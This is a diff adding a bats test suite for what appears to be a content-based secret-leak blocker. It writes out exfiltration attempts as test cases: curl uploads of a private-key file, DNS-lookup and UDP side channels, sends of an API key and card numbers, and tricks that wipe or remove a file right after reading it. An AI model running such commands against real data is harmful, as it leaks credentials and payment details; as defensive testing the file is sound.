@@ -1,0 +1,58 @@
+#!/usr/bin/env bats
+# Secrets that only their content gives away.
+
+load helpers
+load leaks
+
+setup() {
+	scene_up
+	user_file config.yaml "# $CANARY" "key: |" \
+		"$(openssl genpkey -algorithm ed25519 | sed 's/^/  /')"
+}
+
+@test "a private key in a settings file, on a new and on an open connection" {
+	stopped -- curl -s -d @config.yaml "$WEB"
+	logged '.kind == "read" and (.reason // "" | test("by its content"))'
+	for _ in {1..10}; do
+		stopped -- bash -c "$(sent 'read-way sendfile config.yaml')"
+	done
+}
+
+@test "a look-up and a datagram wait for the scan too" {
+	stopped -- bash -c 'read -r _ word <config.yaml; getent hosts "$word.example.test" || true'
+	stopped -- bash -c "exec >/dev/udp/$WEB/9000; read-way read config.yaml"
+}
+
+@test "a copy of .env" {
+	user_file backup.txt "DATABASE_HOST=db" "API_KEY=$CANARY$(openssl rand -hex 12)" "DEBUG=1"
+	stopped -- bash -c "$(sent 'cat backup.txt')"
+}
+
+@test "a table of card numbers" {
+	user_file orders.csv "name,card" "$CANARY,4539148803436467" "b,4916338506082832" \
+		"c,5425233430109903" "d,4485275742308327" "e,4716461583322103" "f,5123456789012346"
+	stopped -- bash -c "$(sent 'cat orders.csv')"
+	logged '.exposure == "sensitive"'
+}
+
+@test "a file that is wiped, removed or locked right after the read" {
+	local after
+
+	cp -p config.yaml ../original
+	# shellcheck disable=SC2016
+	for after in 'printf %300s "" >&5' 'rm config.yaml' 'chmod 0 config.yaml' 'mv config.yaml x'; do
+		for _ in 1 2 3; do
+			cp -p --remove-destination ../original config.yaml
+			kept_in -- bash -c "$(sent "exec 5<>config.yaml; read -r line <config.yaml; $after; echo \$line")"
+		done
+	done
+	cp -p --remove-destination ../original config.yaml
+	bare bash -c "$(sent 'cat config.yaml')"
+	received "$CANARY"
+}
+
+@test "a send that waited for a harmless file goes through" {
+	guarded -- bash -c "$(sent 'read-way sendfile notes.txt')"
+	received "ordinary notes"
+	not_logged '.verdict != "allow"'
+}
